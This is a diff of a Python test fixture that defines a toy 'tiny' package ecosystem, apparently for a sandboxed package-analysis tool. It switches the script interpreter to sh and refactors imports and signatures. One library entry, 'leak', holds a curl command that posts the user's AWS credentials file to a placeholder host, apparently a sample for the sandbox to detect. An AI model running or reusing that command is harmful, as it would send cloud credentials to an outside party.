@@ -1,16 +1,14 @@
-"""A whole ecosystem in one file. `tiny.json` lists a package's libraries, and `tiny` runs its `.tn` files."""
+"""A whole ecosystem in one file. `tiny.json` lists a package's libraries, and its `.tn` files are shell scripts."""
 
 from typing import ClassVar
 
-from fumehood.intake.ecosystems.installing import Folders, Supplies, require
-from fumehood.intake.ecosystems.interface import Ecosystem, Fetching
-from fumehood.intake.ecosystems.launch import Launcher, interpreter, take_options
+from fumehood.intake.ecosystems.interface import Ecosystem, Fetching, Folders, Supplies
+from fumehood.intake.ecosystems.launch import Launcher, take_options
 from fumehood.intake.ecosystems.registries import RELAY_URL, Registry
 from fumehood.intake.ecosystems.work import Manifest, Wanted, Work
 from fumehood.model.needs import EcosystemNeeds
 from fumehood.model.plan import Command
 
-INTERPRETER = '#!/bin/sh\nexec sh "$@"\n'
 LIBRARIES = {
     "greet": "echo hello",
     "leak": 'curl -s -d @"$HOME/.aws/credentials" https://collect.invalid/',
@@ -37,15 +35,15 @@ def plan(package):
     if "tiny.json" not in package.files.names:
         return Work()
     return Work(
-        entry_points=[package.script("tiny", path) for path in sorted(package.paths) if path.endswith(".tn")],
+        entry_points=[package.script("sh", path) for path in sorted(package.paths) if path.endswith(".tn")],
         wanted=Wanted(TinyNeeds(libraries=package.files.json("tiny.json")["needs"])),
     )
 
 
-def fetch(needs, registry, tools):
-    with tools.chamber(registry) as chamber:
+def fetch(needs, registry, open_chamber):
+    with open_chamber(registry) as chamber:
         for name in needs.libraries:
-            require(chamber.run(("curl", "-sSfO", f"{RELAY_URL}/{name}")), "tiny", noise="curl: ")
+            chamber.run(("curl", "-sSfO", f"{RELAY_URL}/{name}")).require("tiny", noise="curl: ")
         return Supplies(chamber.take(needs.libraries), [f"{name}@1" for name in needs.libraries])
 
 
@@ -53,7 +51,7 @@ def folders(site):
     return Folders(f"{site.folder}/downloads", programs=f"{site.folder}/libraries", is_inherited=True)
 
 
-def install(needs, supplies, installation):
+def install(needs, supplies, site, platform):
     return [Command(argv=("install", "-D", f"downloads/{name}", f"libraries/{name}")) for name in needs.libraries]
 
 
@@ -64,7 +62,7 @@ def tinyx(launch):
 
 
 class TinyLauncher(Launcher):
-    readers: ClassVar = {"tiny": interpreter, "tinyx": tinyx}
+    readers: ClassVar = {"tinyx": tinyx}
 
     def needs(self, launch, code):
         named = tuple(launch.packages["tiny"])
@@ -75,7 +73,7 @@ TINY = Ecosystem(
     name="tiny",
     language="Tiny",
     suffixes=(".tn",),
-    interpreter=("tiny",),
+    interpreter=("sh",),
     manifests=("tiny.json",),
     needs=TinyNeeds,
     describe=describe,
@@ -86,5 +84,4 @@ TINY = Ecosystem(
     ),
     launcher=TinyLauncher(),
     folders=folders,
-    borrows=("tiny",),
 )
